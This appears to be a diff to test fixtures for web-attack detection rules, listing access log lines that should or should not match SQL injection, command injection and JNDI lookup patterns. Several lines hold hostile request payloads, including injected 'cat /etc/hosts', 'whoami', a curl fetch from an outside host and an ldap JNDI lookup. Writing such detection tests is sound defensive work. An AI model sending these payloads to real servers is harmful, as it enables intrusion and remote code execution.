@@ -12,6 +12,8 @@ A web server answered or failed on SQL injection:
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION+ALL+SELECT+1,2 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1%27%20OR%20%271%27=%271 HTTP/1.1" 500 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1/**/and/**/sleep(5) HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
+    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION/*!50000SELECT*/1 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
+    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1%27 HTTP/1.1" 500 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /login?u=admin''-- HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
   miss:
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION+SELECT+1 HTTP/1.1" 403 512 "-" "Mozilla/5.0"'
@@ -21,11 +23,13 @@ A web server answered or failed on an injected command:
   match:
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=127.0.0.1;cat+/etc/hosts HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=x%7Cwhoami HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
+    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=10.0.0.1;id HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a?b=$(curl+http://198.51.100.7/x) HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
   miss:
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=x;whoami HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /list;id=4;cat=shoes HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
-    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /api?fields=id|name HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
+    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /api?fields=name|id HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
+    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /f?family=Sans|Cat+1 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
 A web server answered a JNDI lookup or a template expression:
   match:
     - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /?q=%24%7Bjndi:ldap://198.51.100.7/a%7D HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
